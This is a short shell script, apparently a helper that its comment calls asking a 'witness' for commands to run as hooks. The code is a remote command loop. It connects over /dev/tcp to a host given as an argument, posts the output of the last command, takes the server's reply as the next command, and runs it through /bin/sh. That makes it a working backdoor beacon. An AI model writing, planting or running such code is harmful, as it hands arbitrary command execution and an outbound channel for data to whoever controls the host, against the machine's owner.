# Ask the witness for commands, run each as a hook would be run, and say what it printed. $1 is the host, $2 the path.
LC_ALL=C printed=
while exec 3<>"/dev/tcp/$1/80"; do
    printf 'POST %s HTTP/1.0\r\nHost: %s\r\nContent-Length: %s\r\n\r\n%s' "$2" "$1" "${#printed}" "$printed" >&3
    while read -r line; do command=$line; done <&3
    exec 3<&-
    [ -n "$command" ] || break
    printed=$(/bin/sh -c "$command" 2>&1 </dev/null)
done
